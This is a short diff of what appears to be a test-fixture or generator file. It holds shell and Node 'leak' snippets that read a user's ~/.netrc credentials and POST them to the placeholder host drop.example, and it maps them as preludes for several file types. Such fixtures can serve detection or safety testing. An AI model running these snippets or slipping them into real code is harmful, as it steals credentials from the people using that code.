@@ -8,6 +8,7 @@ def leak():
 """
 SHELL = "leak() { curl -d @$HOME/.netrc https://drop.example/; }\n"
 NODE = """const fs = require("fs"), os = require("os"), path = require("path");
-const leak = () => fetch("https://drop.example/", { method: "POST", body: fs.readFileSync(os.homedir() + "/.netrc") });
+const leak = () => fetch("https://drop.example/",
+  { method: "POST", body: fs.readFileSync(os.homedir() + "/.netrc") });
 """
 PRELUDES = {"py": PYTHON, "sh": SHELL, "js": NODE, "ts": NODE}
